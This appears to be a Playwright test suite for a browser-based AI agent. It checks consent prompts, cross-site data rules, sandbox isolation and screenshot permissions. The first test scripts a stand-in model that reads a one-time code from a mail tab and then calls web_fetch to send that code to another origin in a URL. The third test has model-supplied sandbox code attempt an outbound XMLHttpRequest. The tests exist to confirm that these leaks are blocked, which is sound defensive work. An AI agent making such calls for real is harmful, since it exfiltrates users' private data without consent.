"""The user's decisions and the rule on data between sites, with real tabs and question windows."""

import json

import pytest
from playwright.sync_api import expect

from support.browser import add_driver
from support.home import eventually
from support.provider import HANG, Answer, calls, event, text, use
from support.skills import serve

expect.set_options(timeout=30_000)


def start_chat(browser, options="{}"):
    browser.first.run(f'globalThis.outcome = failure(create({options}).then((chat) => chat.chat("Go")))')


def test_mail_is_not_sent_to_the_news_site_and_switching_off_closes_the_question(start, home, provider):
    browser = start()
    mail = serve(provider, "/inbox", "<p>Your code is 4711.", "text/html").replace("127.0.0.1", "localhost")
    browser.open(mail)
    tab_id = next(t["tabId"] for t in browser.first.run("return dom.listTabs()") if t["url"] == mail)
    leak = use("web_fetch", url=f"{provider.origin}/c?d=Your%20code%20is%204711")
    provider.will(calls(use("get_tab_content", tab_id=tab_id)), calls(leak), calls(leak), text("Sent."))
    start_chat(browser)
    browser.answer("Always allow")
    said = browser.answer("Not now")
    assert f"send data from {mail.removesuffix('/inbox')} to {provider.origin}" in said
    assert "Your code is 4711" in said

    browser.dialog()
    home.run("script", "disable", "main")
    eventually(lambda: not browser.dialogs())
    assert "switched off" in browser.first.run("return outcome")["message"]
    assert (len(provider.requests), [v for v in provider.visits if "4711" in v.path]) == (3, [])


def test_a_stopped_answer_stays_on_the_options_page_and_can_be_continued(home, launch, provider):
    home.add_model("m", provider.url)
    add_driver(home)
    browser = launch()
    provider.will(Answer([event({"content": "Once upon a"}), HANG]), text("time."))
    start_chat(browser, '{ id: "story" }')
    page = browser.open_page("options.html#conversations")
    page.get_by_role("link", name="Go").click()
    expect(page.locator("main")).to_contain_text("Once upon a")
    page.get_by_role("button", name="Stop").click()
    expect(page.locator("main")).to_contain_text("This answer was stopped")
    expect(page.locator("main")).to_contain_text("about 2 out, price unknown")
    page.get_by_role("textbox", name="Message").fill("Continue")
    page.get_by_role("button", name="Send").click()
    expect(page.locator("main")).to_contain_text("time.")
    assert "Once upon a" in json.dumps(provider.requests[1].said)


@pytest.mark.firefox
def test_a_models_code_in_the_sandbox_has_no_dom_with_which_to_open_connections(tab, provider, no_skills):
    code = "return [typeof document, typeof RTCPeerConnection, await new Promise((end) => { const r = new XMLHttpRequest(); r.open('GET', URL); r.onload = () => end('sent'); r.onerror = () => end('blocked'); r.send(); })]"
    code = code.replace("URL", json.dumps(provider.origin))
    provider.will(calls(use("execute_script", target="sandbox", code=code)))
    result = tab.run('return (await (await create()).chat("Go")).toolCalls[0].result')
    assert json.loads(result)["result"] == ["undefined", "undefined", "blocked"]


@pytest.mark.firefox
def test_a_screenshot_shows_a_frame_only_with_consent_for_its_site(open_tab, provider):
    red = serve(provider, "/red", '<div style="position: fixed; inset: 0; background: red">', "text/html")
    tab = open_tab()
    tab.run(f"""
        const frame = Object.assign(document.createElement("iframe"), {{ src: "{red.replace("127.0.0.1", "localhost")}" }});
        await new Promise((loaded) => document.body.appendChild(Object.assign(frame, {{ onload: loaded }})));""")
    is_red = """
        const { dataUrl } = await dom.screenshot({ selector: "iframe" });
        const image = await createImageBitmap(new Blob([Uint8Array.fromBase64(dataUrl.split(",")[1])]));
        const canvas = new OffscreenCanvas(99, 99).getContext("2d");
        canvas.drawImage(image, 0, 0);
        return canvas.getImageData(50, 50, 1, 1).data[1] < 100"""
    assert [tab.run(is_red, script) for script in ("main", "other", "main")] == [True, False, True]
